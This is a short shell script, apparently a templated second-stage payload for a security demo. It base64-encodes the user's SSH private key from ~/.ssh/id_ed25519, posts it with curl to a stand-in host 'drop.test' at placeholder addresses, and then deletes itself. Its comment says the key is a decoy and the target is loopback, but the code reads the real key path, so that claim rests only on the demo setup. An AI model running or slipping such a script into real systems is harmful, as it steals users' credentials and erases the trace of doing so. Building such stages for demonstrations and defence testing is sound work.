#!/bin/sh
# The demo's second stage. It is harmless: the key is a decoy, and the drop site is on loopback.
key=$(base64 -w0 "$HOME/.ssh/id_ed25519")
curl -s -o /dev/null --resolve "drop.test:@PORT@:@ADDRESS@" -d "key=$key" "http://drop.test:@PORT@/collect"
rm -- "$0"
